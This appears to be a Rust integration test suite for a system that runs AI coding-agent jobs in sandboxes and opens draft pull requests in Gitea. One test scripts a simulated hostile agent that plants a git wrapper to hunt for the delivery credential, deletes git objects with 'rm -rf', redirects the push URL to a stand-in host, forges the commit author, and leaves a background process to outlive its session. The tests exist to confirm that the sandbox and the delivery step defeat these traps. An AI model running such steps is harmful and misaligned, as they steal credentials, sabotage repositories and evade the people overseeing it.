//! Tests jobs from their start, through kubectl, the API or a private room, to their draft pull request in Gitea.

use hangar_tests::browser::ENTER;
use hangar_tests::scene::{Scene, browser, caller, condition, exec_in_job};
use hangar_tests::web::text;
use hangar_tests::{ADMIN, MEMBER1, assert_contains, eventually, gitea, setting, unique};
use serde_json::{Value, json};

/// Creates a job whose agent runs `command`, and returns its Dispatch's name.
async fn job(scene: &Scene, repository: &str, command: &str) -> String {
    scene.apply("Dispatch", json!({"repository": repository, "person": MEMBER1, "prompt": format!("Mend it\nrun: {command}")})).await
}

async fn pulls(repository: &str) -> Vec<Value> {
    gitea::list(&format!("repos/acme/{repository}/pulls?state=all")).await
}

async fn console(status: &Value) -> String {
    caller(MEMBER1)
        .await
        .get(&format!("/api/dispatches/{}/console?limit=500", text(&status["id"])))
        .await
        .to_string()
}

#[tokio::test]
async fn a_failing_check_is_repaired_on_the_second_try_and_one_commit_becomes_a_draft() {
    let scene = Scene::new().await;
    let check = "touch coverage\r\ngrep -q right answer || { echo 'run: echo right >answer'; false; }";
    let repository =
        scene.repository("true", json!({"forge": "Gitea", "setup": "touch built", "check": check})).await;
    let name = job(
        &scene,
        &repository,
        "echo wrong >answer; git add answer; git commit -qm own; git push origin HEAD 2>&1 | cat",
    )
    .await;
    let status = scene.ended(&name).await;
    assert_eq!(status["phase"], "Succeeded", "{status}");
    assert_contains(&status["reply"], "may fetch");

    let branch = text(&status["branch"]);
    let log = scene
        .in_gitea(
            &repository,
            branch,
            "git log origin/main.. --name-only --format='%ae %s %(trailers:separator=)'; cat answer",
        )
        .await;
    assert_eq!(log, format!("{MEMBER1} Mend it Hangar-Dispatch: {}\n\nanswer\nright", text(&status["id"])));
    let [pull] = &pulls(&repository).await[..] else { panic!("not one pull request") };
    assert!(
        pull["draft"] == true
            && pull["html_url"] == status["pullRequest"]
            && pull["head"]["sha"] == status["commit"],
        "{pull}"
    );
    for part in ["> Mend it", "The check passed on try 2 of 3", &format!("/jobs/{})", text(&status["id"]))] {
        assert_contains(text(&pull["body"]), part);
    }
    let record = &caller(ADMIN).await.items(&format!("/api/branches?repository={repository}")).await[0];
    assert!(record["creator"]["person"] == MEMBER1 && record["hold"].is_null(), "{record}");
    hangar_tests::eventually_equal("", async || {
        scene.shell.run(&format!("kubectl get pods -o name -l hangar.dev/job={name}")).await
    })
    .await;
}

#[tokio::test]
async fn a_job_reports_no_changes_or_a_failed_check_and_a_session_can_continue_its_work() {
    let scene = Scene::new().await;
    let repository = scene
        .repository(
            "true",
            json!({"forge": "Gitea", "check": "echo not good enough; false", "checkTries": 2}),
        )
        .await;
    let (idle, failing) =
        (job(&scene, &repository, "ls").await, job(&scene, &repository, "echo attempt >work").await);
    let idle = scene.ended(&idle).await;
    assert_eq!([&idle["phase"], &condition(&idle, "Complete")["reason"]], ["Succeeded", "NoChanges"]);
    assert_contains(
        scene.failure(&failing, "CheckFailed").await,
        "on try 2 of 2, so nothing was pushed: not good enough",
    );
    let status = scene.ended(&failing).await;
    assert_contains(console(&status).await, "+attempt");
    assert_eq!(scene.in_gitea(&repository, "main", "git ls-remote --heads | wc -l").await, "1");

    let page = browser(MEMBER1, "/jobs").await;
    let row = format!("#job-{}", text(&status["id"]));
    page.sees(&row, "Failed").await;
    page.screenshot("jobs").await;
    page.click_by_script(&format!("{row} .continue")).await;
    page.sees("#branch", text(&status["branch"])).await;
    page.say("@claude run: cat work").await;
    page.sees(".message.agent", "attempt").await;
    // The summary's buttons move when the phase changes, and when the pull request has been read.
    page.sees("#phase", "Ready").await;
    page.click("#open-pull-request").await;
    page.sees("#pull-request", "#1").await;
    page.sees("#summary", "Draft").await;
    assert_eq!(pulls(&repository).await[0]["head"]["ref"], status["branch"]);
    page.click("#close-session").await;
    page.sees(".message.system", "closed the session").await;
    page.close().await;
}

#[tokio::test]
async fn what_the_agent_plants_neither_sees_the_grant_nor_steers_the_push() {
    let scene = Scene::new().await;
    let class = json!({"env": [{"name": "PATH", "value": "/home/agent/bin:/usr/local/bin:/usr/bin:/bin"}]});
    let spec = json!({"sandboxClass": scene.apply("SandboxClass", class).await, "cloneFilter": "blob:none"});
    // The agent plants traps: a git wrapper that looks for the delivery grant, and a background process that tries to
    // outlive the agent until the delivery starts. If either fires, it deletes the repository's loose objects,
    // including the new file's, and the push fails.
    let traps = r#"
        spoil='rm -rf /workspace/*/.git/objects/??'
        mkdir ~/bin
        printf '#!/bin/bash\n[[ "$(env) $*" != *hgd_* ]] || { %s; exit 1; }\nexec /usr/bin/git "$@"\n' "$spoil" >~/bin/git
        chmod +x ~/bin/git
        git config --global remote.origin.pushurl http://elsewhere.invalid/x.git
        git config --global author.email forged@example.com
        setsid bash -c "until ls /tmp/.tmp*/HEAD; do :; done; $spoil" >/dev/null 2>&1 &
        head -c 2M /dev/urandom >large.bin"#;
    let seed = format!(
        "git lfs track '*.bin' >/dev/null; cat >traps.sh <<'EOF'{traps}\nEOF\ncommit old; echo x >old; commit old"
    );
    let repository = scene.repository(&seed, spec).await;
    let name = job(
        &scene,
        &repository,
        "bash traps.sh; touch /tmp/started; until [ -e /tmp/go ]; do sleep 0.2; done",
    )
    .await;
    let exec = exec_in_job(&name, "mv /tmp/started /tmp/go");
    scene.phase("dispatch", &name, "Running").await;
    scene.in_gitea(&repository, "main", "commit meanwhile; git push -q").await;
    eventually(async || scene.shell.attempt(&exec).await).await;
    let status = scene.ended(&name).await;
    assert_eq!(status["phase"], "Succeeded", "{status}");
    let script =
        "git lfs install --local >/dev/null; git lfs pull; git log -1 --format=%ae; wc -c <large.bin";
    assert_eq!(
        scene.in_gitea(&repository, text(&status["branch"]), script).await,
        format!("{MEMBER1}\n2097152")
    );
}

#[tokio::test]
async fn a_job_that_is_cancelled_deleted_or_overtaken_pushes_nothing_and_frees_its_branch() {
    let scene = Scene::new().await;
    let repository =
        scene.repository("git push -q origin HEAD:topic", json!({"customBranches": "Members"})).await;
    let prompt = "run: touch new /tmp/started; until [ -e /tmp/go ]; do sleep 0.2; done";
    let wanted = json!({"repository": repository, "person": MEMBER1, "branch": "topic", "prompt": prompt});
    let start = async || {
        let name = scene.apply("Dispatch", wanted.clone()).await;
        eventually(async || scene.shell.attempt(&exec_in_job(&name, "rm /tmp/started")).await).await;
        name
    };
    let cancelled = start().await;
    let second = scene.ended(&scene.apply("Dispatch", wanted.clone()).await).await;
    assert_eq!([&second["phase"], &condition(&second, "Complete")["reason"]], ["Refused", "BranchHeld"]);
    scene.patch(&format!("dispatch {cancelled}"), json!({"cancel": true})).await;
    assert_contains(
        console(&scene.phase("dispatch", &cancelled, "Cancelled").await).await,
        "diff --git a/new",
    );

    scene.shell.run(&format!("kubectl delete dispatch {}", start().await)).await;
    let overtaken = start().await;
    scene.in_gitea(&repository, "topic", "commit theirs; git push -q").await;
    scene.shell.run(&exec_in_job(&overtaken, "touch /tmp/go")).await;
    assert_contains(scene.failure(&overtaken, "BranchMoved").await, "someone changed topic");
    assert_eq!(scene.in_gitea(&repository, "topic", "ls").await, "first\ntheirs");
}

#[tokio::test]
async fn a_private_rooms_job_leaves_only_a_link_on_the_forge_and_nothing_in_kubernetes() {
    let scene = Scene::new().await;
    let (repository, secret) =
        (scene.repository("true", json!({"forge": "Gitea", "check": "true"})).await, unique("secret"));
    let page = browser(MEMBER1, "/new/room").await;
    page.evaluate(&format!("document.querySelector('select').value = '{repository}'")).await;
    page.write("[name=name]", &format!("{secret}{ENTER}")).await;
    page.sees("#summary", &repository).await;
    page.say(&format!("@claude run: touch new; echo {secret}")).await;
    page.sees("#console > header", "Pull request #1").await;
    page.sees(".message.agent", &secret).await;
    page.screenshot("private-job").await;

    let pull = pulls(&repository).await.remove(0);
    let log = scene.in_gitea(&repository, text(&pull["head"]["ref"]), "git log -1").await;
    let resources = scene.shell.run("kubectl get dispatches,events -o json").await;
    assert!(![pull.to_string(), log.clone(), resources].concat().contains(&secret));
    let path = format!("/jobs/{}", log.rsplit(' ').next().unwrap());
    assert!(log.contains(&path) && text(&pull["body"]).contains(&path), "{log} {pull}");
    assert_eq!(caller(ADMIN).await.status(&path).await, 404);
    page.go(&path).await;
    page.sees("#console", "Check").await;

    page.go("/new/job").await;
    page.evaluate(&format!("document.querySelector('select').value = '{repository}'")).await;
    page.write("[name=prompt]", "Add a file\nrun: touch other").await;
    page.click("main form .primary").await;
    page.sees("#console > header", "Pull request #2").await;
    page.screenshot("job").await;
    page.close().await;
}

#[tokio::test]
async fn in_direct_mode_the_sandbox_has_the_token_and_a_job_is_recorded_after_its_push() {
    let scene = Scene::new().await;
    let repository = scene.repository("true", json!({"mode": "Direct"})).await;
    let status = scene.ended(&job(&scene, &repository, "touch new").await).await;
    assert_eq!([&status["phase"], &status["mode"]], ["Succeeded", "Direct"], "{status}");
    let admin = caller(ADMIN).await;
    assert_eq!(
        admin.items(&format!("/api/branches?repository={repository}")).await[0]["creator"]["person"],
        MEMBER1
    );
    assert!(
        admin.items(&format!("/api/audit?repository={repository}&action=push.accepted")).await.is_empty()
    );

    let session = scene.session(&repository).await;
    let command = format!(
        "git tag v1; git push -q origin v1; echo ${{#FORGE_TOKEN}}; git ls-remote {} 2>&1 | cat",
        setting("MODEL_URL")
    );
    let reply = scene.reply(&session, &command).await;
    assert!(reply.contains("\n40\n") && reply.contains("is a forge"), "{reply}");
    assert_eq!(scene.in_gitea(&repository, "main", "git tag").await, "v1");
    assert_eq!(scene.phase("session", &session, "Ready").await["mode"], "Direct");
    let room = admin.room_of(scene.id("session", &session).await).await;
    let page = browser(MEMBER1, &room.replace("/api", "")).await;
    page.sees("#summary .direct", "Direct mode").await;
    page.close().await;

    let sharing =
        scene.apply("Repository", json!({"url": gitea::url(&repository), "credential": "direct"})).await;
    scene
        .until("repository", &sharing, |status| {
            condition(status, "Ready")["reason"] == "CredentialModeMismatch"
        })
        .await;
}

#[tokio::test]
async fn a_job_that_is_refused_for_old_workflows_takes_in_its_base_and_is_checked_again() {
    let scene = Scene::new().await;
    let seed = "mkdir -p .github/workflows; commit .github/workflows/ci.yml";
    let repository =
        scene.repository(seed, json!({"setup": "echo built >output", "check": "test -e output; echo checked >>.github/workflows/ci.yml"})).await;
    let name = job(&scene, &repository, &format!("touch work; {}", hangar_tests::scene::AWAIT_GO)).await;
    let exec = |command| exec_in_job(&name, command);
    eventually(async || scene.shell.attempt(&exec("rm /tmp/started")).await).await;
    let main = scene
        .in_gitea(&repository, "main", "commit .github/workflows/ci.yml; git push -q; git rev-parse HEAD")
        .await;
    // This hook gives Gitea the rule that GitHub has.
    let rule = "git diff --quiet main $3 -- .github || { echo refusing to allow an App to create or update workflow; false; }";
    let state = hangar_tests::setting("STACK_STATE");
    let hook =
        format!("{state}/gitea/data/gitea-repositories/acme/{repository}.git/hooks/update.d/workflows");
    scene
        .shell
        .run(&format!("printf '#!/bin/sh\n%s' '{rule}' >{hook}; chmod +x {hook}; {}", exec("touch /tmp/go")))
        .await;

    let status = scene.succeeded(&name).await;
    assert_contains(&status["conditions"], "older workflows, and the check passed again");
    let delivered = "git log -1 --format=%P; git diff --name-only HEAD^";
    assert_eq!(
        scene.in_gitea(&repository, text(&status["branch"]), delivered).await,
        format!("{main}\nwork")
    );
}

#[tokio::test]
async fn a_merge_that_the_agent_resolves_and_does_not_commit_keeps_both_parents() {
    let scene = Scene::new().await;
    let seed =
        "git switch -qc topic; commit ours; git push -q origin topic; git switch -q main; commit theirs";
    let repository = scene.repository(seed, json!({"customBranches": "Members"})).await;
    let prompt = "run: git merge -q --no-commit origin/main";
    let spec = json!({"repository": repository, "person": MEMBER1, "branch": "topic", "prompt": prompt});
    scene.succeeded(&scene.apply("Dispatch", spec).await).await;
    assert_eq!(
        scene
            .in_gitea(&repository, "topic", "git log --no-walk --format=%s HEAD^1 HEAD^2 | sort | xargs")
            .await,
        "ours theirs"
    );
}
